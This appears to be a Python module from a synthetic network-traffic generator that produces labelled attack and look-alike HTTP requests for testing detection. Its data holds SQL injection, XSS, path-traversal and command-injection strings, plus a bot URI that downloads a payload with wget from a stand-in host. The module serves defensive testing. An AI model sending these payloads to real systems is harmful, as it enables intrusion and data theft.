"""Attacks and smuggled data in URLs, and what looks like them."""

from base64 import urlsafe_b64encode
from urllib.parse import quote

from oddwire.synthetic.pacing import paced
from oddwire.synthetic.stories.names import WORDS
from oddwire.synthetic.traffic import Traffic

SHOP, SMUGGLER, READER = "10.8.24.80", "10.8.24.30", "10.8.24.31"
INJECTOR, GUESSER, CRAWLER = "203.0.113.201", "203.0.113.202", "203.0.113.203"
INJECTIONS = [
    *("7' OR '1'='1", "7 UNION SELECT name, hash FROM users--", "7; WAITFOR DELAY '0:0:5'--", "7 AND 12=13"),
    *("<script>alert(1)</script>", '"><img src=x onerror=alert(1)>', "../../../../etc/passwd", "7;cat /etc/hosts"),
]


def get(
    traffic: Traffic,
    time: float,
    client: str,
    uri: str,
    status: int = 200,
    site: tuple[str, str] = ("shop.example", SHOP),
    referrer: str = "",
) -> None:
    headers = f"Host: {site[0]}\r\n" + (f"Referer: {referrer}\r\n" if referrer else "")
    request, response = f"GET {uri} HTTP/1.1\r\n{headers}\r\n", f"HTTP/1.1 {status} Done\r\nContent-Length: 2\r\n\r\nok"
    traffic.connect(time, client, site[1], 80, request.encode(), response.encode())


def _encoded(traffic: Traffic, size: int) -> str:
    return urlsafe_b64encode(traffic.random.randbytes(size)).decode()


def injection(traffic: Traffic, slower: float = 1, jitter: float = 0.0) -> None:
    for time, text in zip(paced(traffic, 600, len(INJECTIONS), 10 * slower, jitter), INJECTIONS, strict=True):
        get(traffic, time, INJECTOR, f"/item?id={quote(text)}")


def forced_browsing(traffic: Traffic, slower: float = 1, jitter: float = 0.0) -> None:
    for turn, time in enumerate(paced(traffic, 600, 150, 0.2 * slower, jitter)):
        get(traffic, time, GUESSER, f"/{WORDS[turn % 10]}/{WORDS[turn // 10 % 10]}{'.php' * (turn // 100)}", 404)


def smuggling(traffic: Traffic, slower: float = 1, jitter: float = 0.0) -> None:
    for turn, time in enumerate(paced(traffic, 600, 30, 3 * slower, jitter)):
        get(traffic, time, SMUGGLER, f"/i?n={turn}&d={_encoded(traffic, 300)}", site=("drop.example", "192.0.2.240"))


def bots(traffic: Traffic) -> None:
    for number, time in enumerate(paced(traffic, 600, 20, 400, jitter=0.9)):
        for uri in ("/.env", "/wp-login.php", "/shell?cd+/tmp;wget+192.0.2.1/a"):
            get(traffic, time, f"203.0.113.{number + 1}", uri, 404)


def crawler(traffic: Traffic) -> None:
    for turn, time in enumerate(paced(traffic, 600, 400, 15, jitter=0.9)):
        get(traffic, time, CRAWLER, f"/{'-'.join(traffic.random.sample(WORDS, 3))}", 200 if turn % 3 else 404)


def reading_with_trackers(traffic: Traffic) -> None:
    searches = ["o'reilly and sons", "select a union rep", "tom & jerry; cat videos", '15" or 17" screen']
    for time in (traffic.random.uniform(600, 1800) for _ in range(40)):
        get(traffic, time, READER, f"/search?q={quote(traffic.random.choice(searches))}")
        tracker = ("count.example", "198.51.100.24")
        get(traffic, time, READER, f"/p.gif?e={_encoded(traffic, 300)}", site=tracker, referrer="http://shop.example/")


ATTACKS = (injection, forced_browsing, smuggling)
LOOK_ALIKES = (bots, crawler, reading_with_trackers)
